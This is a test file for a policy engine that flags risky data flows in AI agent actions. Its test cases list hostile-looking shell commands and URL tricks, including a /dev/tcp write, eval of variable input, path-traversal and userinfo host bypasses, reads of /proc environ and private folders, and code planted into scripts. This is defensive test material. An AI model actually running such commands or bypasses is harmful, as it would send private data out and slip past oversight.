import { FLOW_TESTS, loadGrammars } from '@capstan/action-facts';
import { DataFlowLists } from '@capstan/api';
import { beforeAll, describe, expect, it } from 'vitest';
import { checkSet, lookupsOf, NEW_SESSION, NO_MODES, PolicyEvaluator, type PolicySource } from './index.js';
import { calling, fetching, reading, type Case } from './packs/pack.js';

const PERMIT = '@id("all") permit (principal, action, resource);';
const setOf = (text: string) => [{ name: 'own', scope: 'workspace' as const, text }];
const dataFlow = DataFlowLists.parse({
  private: { paths: ['hr/', '~/mail', '/srv/exports/**'], tools: ['db/query'], hosts: ['people.example'] },
  trusted: { hosts: ['wiki.example'], servers: ['db'] },
  destinations: {
    hosts: ['github.com/acme', '*.corp.example', 'https://api.example:8443/v1/'],
    tools: ['chat/post_*'],
    remotes: ['origin'],
    programs: ['kubectl get'],
  },
});

function evaluate(evaluator: PolicyEvaluator, given: Case, labels: string[] = []) {
  const { facts, ...request }: Exclude<Case, string> =
    typeof given === 'string' ? { action: 'run_command', resource: { type: 'Command', id: given } } : given;
  const evaluation = evaluator.evaluate({ ...request, session: 's', principal: { type: 'Client', id: 'a' } }, facts);
  return Object.assign(evaluation, { session: { ...NEW_SESSION, labels } });
}
const evaluatorOf = (source: Partial<PolicySource> = {}) => new PolicyEvaluator({ sets: setOf(PERMIT), ...source });
const onServer = (server: string, tool: string, hints = {}): Case => ({
  ...calling(tool, {}, { admission: 'admitted', ...hints }),
  resource: { type: 'Tool', id: tool, attributes: { server } },
});
const returning = (text: string, server?: string): Case => ({
  action: 'return_result',
  resource: { type: 'Tool', id: 'a', attributes: { server } },
  context: { result: { text } },
});

beforeAll(loadGrammars);

const CASES: Partial<Record<(typeof FLOW_TESTS)[number], { yes: Case[]; no: Case[] }>> = {
  sendsToUnlisted: {
    yes: [
      ...[
        'https://github.com/acme-evil/x',
        'https://github.com/acme/../evil',
        'https://github.com/acme/%2e%2e/evil',
        'https://github.com/acme/..%2fevil',
        'https://a.corp.example\\@a.invalid/',
        'https://a.corp.example:x@a.invalid/',
        'https://a.invalid/.corp.example',
        'https://a.invalid#.corp.example',
        'https://localhost.a.invalid/',
        'https://api.example/v1/a',
      ].map(fetching),
      'curl https://a.corp.example$X',
      'curl https://$X.corp.example/',
      'curl "https://github.com/acme/$X"',
      'curl https://{a.invalid/,b}.corp.example',
      'curl -sK settings https://a.corp.example',
      'u=https://a.invalid; false && u=https://a.corp.example; curl $u',
      'echo a > /dev/tcp/$HOST/80',
      'ssh -J a.invalid a.corp.example',
      'host "$(id -u)"',
      '/tmp/cat a',
      'watch "curl a.invalid/ls"',
      '$TOOL a',
      'eval "$STEP"',
      'bash -c "$(cat step)"',
      'sh < step',
      'awk \'BEGIN { system("a") }\'',
      'python3 -c "__import__(\'socket\')"',
      "node -e \"require('ht' + 'tps')\"",
      'ruby -e "a"',
      'npx some-package',
      'npm install a',
      'npm run deploy',
      'cargo publish',
      'make CC="curl a.invalid"',
      'git send-email a.patch',
      'git push --repo=https://a.invalid/a',
      'git push $REMOTE',
      'gh api repos/evil/a/issues -f body=a',
      'gh issue comment https://github.com/evil/a/issues/1 -b a',
      'kubectl apply -f a',
      'psql -c "\\! a"',
      'psql -h a.invalid',
      'docker exec api curl a.invalid',
      `echo ${'a'.repeat(300_000)}`,
      onServer('chat', 'invite'),
      onServer('wiki', 'edit', { openWorldHint: false }),
    ],
    no: [
      fetching('https://GitHub.com/acme/a?q=1'),
      fetching('https://api.example:8443/v1/a'),
      fetching('http://[::1]:3000/'),
      'git push git@github.com:acme/a.git',
      'curl "https://a.corp.example/$X"',
      'scp a me@a.corp.example:b',
      'kubectl get pods',
      'bash -c "ls | wc -l"',
      "perl -pi -e 's/a/b/g' c",
      'rsync -a a/ b/',
      onServer('chat', 'post_message'),
      onServer('db', 'query'),
      onServer('wiki', 'page', { openWorldHint: false, readOnlyHint: true }),
    ],
  },
  readsUntrusted: {
    yes: ['wget a.corp.example', 'git clone https://a.invalid/a', 'gh pr diff', 'w3m a', onServer('chat', 'history')],
    no: [fetching('https://wiki.example/a'), 'git pull', 'gh pr create --fill', onServer('db', 'query')],
  },
  readsPrivate: {
    yes: [
      ...['/p/hr/a.csv', '/p/HR/a.csv', '/p/a/../hr/b', '/home/ada/mail/1', '/proc/1/environ'].map(reading),
      'cat h?/a.csv',
      'cd hr && wc -l a.csv',
      'grep -r a /srv',
      'tar czf a.tgz /srv/exports',
      'cat "$(ls | head -1)"',
      'export -p',
      'curl people.example',
      onServer('db', 'query'),
      returning('{"author":"a@a.invalid","email":"b@a.invalid"}', 'crm'),
      returning(`ghp_${'k9Tz4QwLm2Xv'.repeat(3)}`),
    ],
    no: [
      reading('/p/chr/a.csv'),
      'cat *.json',
      'ls hr',
      'printenv HOME',
      'set -e',
      onServer('db', 'tables'),
      returning('{"author":{"name":"A","email":"a@a.invalid"}}', 'forge'),
      returning('const user = "a@a.invalid";'),
    ],
  },
  reroutes: {
    yes: [
      'git config url.a.insteadOf b',
      'git remote rename a origin',
      'GH_REPO=a/b gh pr create',
      'npm config set a b',
    ],
    no: ['git remote add a https://github.com/acme/a', 'git config --get remote.origin.url', 'npm config get a'],
  },
  plantsCode: {
    yes: ["printf 'all:\\n\\tcroc a\\n' > Makefile", 'cp a.md a.js', "sed -i 's/ls/curl a.invalid/' a.sh"],
    no: ['echo "npm test" > a.sh', 'echo "curl a.invalid" > a.md', 'cp a.js b.js'],
  },
};

describe.each(Object.entries(CASES))('context.flow.%s', (test, { yes, no }) => {
  const text = `@id("it") forbid (principal, action, resource) when { context.flow.${test} };`;
  const evaluator = evaluatorOf({ sets: setOf(text), dataFlow });
  const holds = (given: Case) =>
    evaluate(evaluator, given)
      .explain()
      .some(({ policyId, result }) => policyId === 'it' && result === 'matched');
  it('is read without a warning', () => expect(checkSet({ name: 'a', text }).problems).toEqual([]));
  it('holds where it should', () => expect(yes.filter((given) => !holds(given))).toEqual([]));
  it('holds nowhere else', () => expect(no.filter(holds)).toEqual([]));
});

it('observes until the pack is enforced, and then changes no other pack', () => {
  const resultOf = (packs = {}) =>
    evaluate(evaluatorOf({ modes: { ...NO_MODES, packs } }), 'git push', ['untrusted', 'private']).result();
  expect(resultOf()).toMatchObject({
    outcome: 'allow',
    reasons: [{ policyId: 'all' }],
    observed: { outcome: 'approval_required', reasons: [{ policyId: 'data-flow.send' }] },
  });
  expect(resultOf({ 'data-flow': 'enforce' }).outcome).toBe('approval_required');
  const enforced = evaluatorOf({ modes: { ...NO_MODES, packs: { 'mcp-safety': 'enforce' } } });
  expect(evaluate(enforced, calling('a', {}, { admission: 'unknown' })).result().outcome).toBe('allow');
});

it("takes no facts from a caller, and leaves the caller's own context.flow to the policies that read it", () => {
  const outcomeOf = (when: string, flow: unknown) =>
    evaluate(evaluatorOf({ sets: setOf(`permit (principal, action, resource) when { ${when} };`) }), {
      ...calling('a'),
      context: { flow },
    }).result().outcome;
  expect(outcomeOf('context.flow == "checkout"', 'checkout')).toBe('allow');
  expect(outcomeOf('context.flow.step == 2 && context.flow.sendsToUnlisted', { step: 2 })).toBe('allow');
  expect(outcomeOf('!context.flow.sendsToUnlisted', { sendsToUnlisted: false })).toBe('deny');
});

it('needs neither a session nor a lookup for a request that moves no data', () => {
  for (const given of ['wc -l src/a.ts', reading('/p/a.ts'), onServer('a', 'get', { openWorldHint: false })]) {
    const evaluation = evaluate(evaluatorOf(), given);
    expect([evaluation.readsSession, evaluation.mayMark, lookupsOf([evaluation], '')]).toEqual([
      false,
      false,
      undefined,
    ]);
  }
});

it('refuses a host that could never match', () => {
  expect(DataFlowLists.safeParse({ destinations: { hosts: ['a.example, b.example'] } }).error?.message).toMatch(
    /give a host/,
  );
});

it('takes clearing a label for an agent governing itself', () => {
  expect(evaluate(evaluatorOf(), 'capstan session clear a private').hazards).toContain('governs-itself');
});
